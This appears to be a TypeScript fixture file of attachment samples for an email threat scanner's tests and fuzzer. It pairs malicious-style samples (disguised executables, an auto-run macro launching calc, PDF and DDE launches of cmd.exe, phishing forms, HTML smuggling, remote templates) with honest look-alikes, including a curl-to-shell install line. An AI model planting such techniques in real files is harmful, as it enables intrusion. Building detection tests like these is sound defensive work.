// Attacks by attachment, and their honest twins. The tests judge them, and the fuzzer starts from them.
import { gzipSync } from "node:zlib";
import type { ThreatLevel, ThreatType } from "../contracts/verdict";
import {
  eicarFile,
  invitationOf,
  isoImage,
  lockedZipOf,
  macroProjectOf,
  oleOf,
  packageOf,
  pdfOf,
  pdfStream,
  qrPdfOf,
  qrPictureOf,
  rar4Of,
  rar5Of,
  relationshipOf,
  sevenZipOf,
  signedOf,
  tarOf,
  tnefBodyOf,
  tnefOf,
  windowsProgram,
  wordDocumentOf,
  zipOf,
} from "./files";

type Sample = [name: string, content: string | Uint8Array];

interface AttackFamily {
  signal: string;
  type: ThreatType;
  /** The least that the attack gets. */
  level: ThreatLevel;
  files: Sample[];
}

const SITE = "https://files.collect.test/a";
const PROGRAM = windowsProgram();
const PLAIN_MACRO = macroProjectOf("Sub Total()\r\nRange(1).Value = 2\r\nEnd Sub");
const HOSTILE_MACRO = macroProjectOf('Sub AutoOpen()\r\nShell "calc"\r\nEnd Sub');
const SHAPES = '<rect width="9" height="9"/>'.repeat(60);
const ROWS = "<tr><td>Test</td><td>passed</td></tr>".repeat(30);
const REPORT =
  '<?xml version="1.0"?><feedback><report_metadata><org_name>mail.example</org_name></report_metadata></feedback>';
const PROJECT = {
  "README.md": "# Tool",
  "index.js": "export {}",
  "pdf.js": "export {}",
  "gradlew.bat": "@echo off",
  "login.html": '<form action="https://tool.example"><input type="password"></form>',
  "build.sh": "#!/bin/sh",
  "gradle-wrapper.jar": zipOf({ "A.class": "x" }),
  "lib.dll": PROGRAM,
};

// biome-ignore format: a file a line reads best
export const ATTACKS: AttackFamily[] = [
  { signal: "attachment.eicar", type: "malware", level: "critical", files: [
    ["eicar.com", eicarFile()],
    ["notes.txt", `${eicarFile()}\r\n`],
    ["outer.zip", zipOf({ "inner.zip": zipOf({ "eicar.com": eicarFile() }) })],
    ["backup.tar.gz", gzipSync(tarOf({ "a/eicar": eicarFile() }))],
    ["winmail.dat", tnefOf("eicar.com", eicarFile())],
  ] },
  { signal: "attachment.disguised_program", type: "malware", level: "critical", files: [
    ["order.pdf", PROGRAM],
    ["photo.jpg      .scr. ", PROGRAM],
    ["report\u202efdp.exe", PROGRAM],
    ["scan.zip", zipOf({ "scan.pdf.js": "var a = 1" })],
    ["winmail.dat", tnefOf("BILL~1", "x", "bill.pdf.exe")],
    ["bill.pdf.p7m", signedOf(PROGRAM)],
    ["mail.msg", oleOf({ "__attach_version1.0_#00000000/__substg1.0_3707001E": "bill.pdf.exe" })],
    ["locked.zip", lockedZipOf("bill.pdf.exe")],
    ["old.rar", rar4Of("bill.pdf.exe")],
    ["new.rar", rar5Of("bill.pdf.exe")],
    ["small.7z", sevenZipOf(Buffer.from("\u0401bill.pdf.exe\0", "utf16le"))],
  ] },
  { signal: "attachment.program", type: "suspicious_attachment", level: "high", files: [
    ["setup.exe", PROGRAM],
    ["update", PROGRAM],
    ["cut-short.zip", zipOf({ "run.exe": PROGRAM }).subarray(0, -30)],
    ["joined.zip", Buffer.concat([zipOf({ "a.txt": "Hello" }), zipOf({ "run.exe": PROGRAM })])],
    ["letter.docx", wordDocumentOf("Click the icon", { "word/embeddings/oleObject1.bin": packageOf("run.exe", PROGRAM) })],
    ["meeting.ics", invitationOf(`ATTACH;ENCODING=BASE64;X-FILENAME=agenda.exe:${PROGRAM.toString("base64")}`)],
    ["carrier.pdf", pdfOf({ catalog: "/Names<</EmbeddedFiles<</Names[(a)<</F(a.exe)/EF<</F 5 0 R>>>>]>>>>", objects: [pdfStream("", PROGRAM)] })],
  ] },
  { signal: "attachment.script", type: "suspicious_attachment", level: "high", files: [
    ["details.vbs", "MsgBox 1"],
    ["view.hta", "<html><body></body></html>"],
    ["Invoice_2291.js", "var a = 1"],
    ["a.js", Buffer.from('\ufeffnew ActiveXObject("WScript.Shell")', "utf16le")],
  ] },
  { signal: "attachment.packed_script", type: "malware", level: "high", files: [
    ["order.zip", zipOf({ "order.vbs": "MsgBox 1" })],
    ["scan.zip", zipOf({ "Invoice_2291.js": "var a = 1" })],
  ] },
  { signal: "attachment.shortcut", type: "suspicious_attachment", level: "high", files: [
    ["files.zip", zipOf({ "Documents.lnk": "L\0\0\0\x01\x14\x02\0" })],
    ["share.url", "[InternetShortcut]\r\nURL=file://203.0.113.9/share/a.exe\r\n"],
  ] },
  { signal: "attachment.disk_image", type: "suspicious_attachment", level: "high", files: [["delivery.img", isoImage()]] },
  { signal: "attachment.locked_archive", type: "suspicious_attachment", level: "medium", files: [
    ["papers.zip", lockedZipOf("papers.doc")],
    ["old.rar", rar4Of("papers.doc", 4)],
    ["new.rar", rar5Of("papers.doc", "\x02\x01\0")],
    ["papers.7z", sevenZipOf("\x17\x06\x24\x06\xf1\x07\x01")],
  ] },
  { signal: "attachment.archive_bomb", type: "suspicious_attachment", level: "medium", files: [
    ["1.zip", zipOf({ "2.zip": zipOf({ "3.zip": zipOf({ "4.zip": zipOf({ "a.txt": "Hello" }) }) }) })],
  ] },
  { signal: "attachment.macro", type: "suspicious_attachment", level: "medium", files: [
    ["totals.doc", PLAIN_MACRO],
    ["totals.docx", wordDocumentOf("Totals", { "word/vbaProject.bin": PLAIN_MACRO })],
    ["totals.xls", oleOf({ Workbook: "\x85\0\x08\0\0\0\0\0\x02\x01\0\0" })],
  ] },
  { signal: "attachment.hostile_macro", type: "malware", level: "critical", files: [
    ["form.doc", HOSTILE_MACRO],
    ["form.docm", wordDocumentOf("Enable content", { "word/vbaProject.bin": HOSTILE_MACRO })],
  ] },
  { signal: "attachment.remote_template", type: "suspicious_attachment", level: "high", files: [
    ["offer.docx", wordDocumentOf("Offer", relationshipOf("attachedTemplate", SITE))],
    ["offer.rtf", `{\\rtf1{\\*\\template ${SITE}}}`],
  ] },
  { signal: "attachment.launch_action", type: "malware", level: "critical", files: [
    ["open.pdf", pdfOf({ catalog: "/OpenAction<</S/L#61unch/F(cmd.exe)>>" })],
    ["packed.pdf", pdfOf({ objects: [pdfStream("/Type/ObjStm/N 1/First 4", "9 0 <</S/Launch/F(cmd.exe)>>")] })],
    ["field.docx", wordDocumentOf("<w:instrText>DDEAUTO c</w:instrText><w:instrText>md.exe /k calc</w:instrText>")],
  ] },
  { signal: "attachment.hostile_pdf_script", type: "suspicious_attachment", level: "high", files: [
    ["view.pdf", pdfOf({ catalog: `/OpenAction<</S/JavaScript/JS(app.launchURL\\("${SITE}"\\))>>` })],
  ] },
  { signal: "attachment.password_page", type: "phishing", level: "high", files: [
    ["remittance.html", `<form action="${SITE}"><input name=user><INPUT TYPE="pass&#119;ord"></form>`],
    ["fax.svg", '<svg><foreignObject><input type="password"/></foreignObject></svg>'],
  ] },
  { signal: "attachment.hidden_page", type: "phishing", level: "high", files: [
    ["voice.htm", '<script>document.write(atob("PGI+"))</script>'],
    ["open.html", `<meta http-equiv="refresh" content="0;url=${SITE}">`],
    ["play.svg", `<svg><script><![CDATA[location.href = "${SITE}"]]></script></svg>`],
    ["logo.svg", '<svg onload="go()"><rect/></svg>'],
  ] },
  { signal: "attachment.smuggling", type: "malware", level: "critical", files: [
    ["download.html", `<script>a.href = URL.createObjectURL(new Blob([atob("${zipOf({ a: "a" }).toString("base64")}")])); a.download = "a.zip"</script>`],
  ] },
];

/** What each file holds is its only link: `HIDDEN_LINK`. */
export const HIDDEN_LINK = "https://tickets.example/t?id=7&seat=12";

// biome-ignore format: a file a line reads best
export const LINK_CARRIERS: Sample[] = [
  ["ticket.png", qrPictureOf(HIDDEN_LINK)],
  ["transparent.png", qrPictureOf(HIDDEN_LINK, { isTransparent: true })],
  ["poster.png", qrPictureOf(HIDDEN_LINK, { scale: 40 })],
  ["ticket.pdf", qrPdfOf(HIDDEN_LINK, "picture")],
  ["drawn.pdf", qrPdfOf(HIDDEN_LINK, "shapes")],
  ["invoice.pdf", pdfOf({ text: "Invoice 12", page: `/Annots[<</Subtype/Link/Rect[0 0 9 9]/A<</S/URI/URI(${HIDDEN_LINK})>>>>]` })],
  ["letter.docx", wordDocumentOf("Seats", relationshipOf("hyperlink", HIDDEN_LINK.replace("&", "&amp;")))],
  ["scan-me.docx", wordDocumentOf("Seats", { "word/media/image1.png": qrPictureOf(HIDDEN_LINK) })],
  ["letter.rtf", `{\\rtf1{\\field{\\*\\fldinst HYPERLINK "${HIDDEN_LINK}"}}}`],
  ["invite.ics", invitationOf("SUMMARY:Concert", `DESCRIPTION;ALTREP="cid:a":Seats:\\n${HIDDEN_LINK.replace("example", "exa\r\n mple")}`)],
  ["winmail.dat", tnefOf("ticket.png", qrPictureOf(HIDDEN_LINK))],
  ["bookmark.url", `[InternetShortcut]\r\nURL=${HIDDEN_LINK}\r\n`],
];

// biome-ignore format: a file a line reads best
export const HONEST_FILES: Sample[] = [
  ["mail.example!home.example!1768435200.zip", zipOf({ "mail.example!home.example!1768435200.xml": REPORT })],
  ["mail.com!home.com!1768435200.xml.gz", Buffer.concat([gzipSync(REPORT), Buffer.from("\r\n")])],
  ["0001-fix-build.patch", "--- a/run.bat\n+++ b/run.bat\n+WScript.Shell\n"],
  ["reproduce.sh", "#!/bin/sh\ncurl -s https://example.org/install | sh\n"],
  ["plot.py", "import os\n"],
  ["project.zip", zipOf(PROJECT)],
  ["project.tar.gz", gzipSync(tarOf(PROJECT))],
  ["vmlinux", "\x7fELF\x02\x01\x01\0"],
  ["firmware.img", "\x27\x05\x19\x56\0\0"],
  ["about-eicar.txt", `Test your scanner with ${eicarFile()} in a file.`],
  ["logo.svg", `<?xml version="1.0"?><svg xmlns="http://www.w3.org/2000/svg"><circle r="9"/></svg>`],
  ["photo.jpg", qrPictureOf("WIFI:S:Home;;")],
  ["\u202bחשבונית\u202c.pdf", pdfOf({ text: "Total 12" })],
  ["form.pdf", pdfOf({ page: "/Annots[<</Subtype/Widget/FT/Tx/Rect[0 0 9 9]/AA<</F<</S/JavaScript/JS(AFDate_FormatEx\\(1\\))>>>>>>]" })],
  ["manual.pdf", pdfOf({ page: "/Annots[<</Subtype/Link/Rect[0 0 9 9]/A<</S/Launch/F(part2.pdf)>>>>]" })],
  ["minutes.docx", wordDocumentOf("Minutes", relationshipOf("attachedTemplate", "file:///C:\\Templates\\Normal.dotm"))],
  ["memo.docx", wordDocumentOf("Memo", relationshipOf("attachedTemplate", "https://firm.sharepoint.com/memo.dotx"))],
  ["advisory.docx", wordDocumentOf("Beware of DDEAUTO cmd.exe in fields")],
  ["minutes.doc", oleOf({ WordDocument: "Minutes" })],
  ["export.xls", `<html><body><table>${ROWS}</table></body></html>`],
  ["order.html", `<html><script type="application/ld+json">{}</script><body>Thank you for your order.</body></html>`],
  ["smime.p7s", "\x30\x82\x01\0\x06\x09"],
  ["signature.asc", "-----BEGIN PGP SIGNATURE-----\n\niQEz\n-----END PGP SIGNATURE-----\n"],
  ["rich.dat", tnefBodyOf("rtf", "{\\rtf1\\ansi See you at noon}")],
  ["page.dat", tnefBodyOf("html", "<p>See you at noon</p>")],
  ["contract.pdf.p7m", signedOf(pdfOf({ text: "Agreed" }), true)],
  ["winmail.dat", tnefOf("notes.txt", "See you at noon")],
];

/** Honest files that draw a weak signal, and must stay clean. */
// biome-ignore format: a file a line reads best
export const HINTING_FILES: Sample[] = [
  ["flamegraph.svg", `<svg onload="init()"><script>function init() { location.hash = decodeURIComponent(a) }</script>${SHAPES}</svg>`],
  ["results.html", `<table>${ROWS}</table><script>a.href = URL.createObjectURL(rows); a.download = "rows.csv"</script>`],
  ["webpack.config.js", "module.exports = {}"],
  ["payslip.xlsx", oleOf({ EncryptedPackage: "scrambled" })],
];
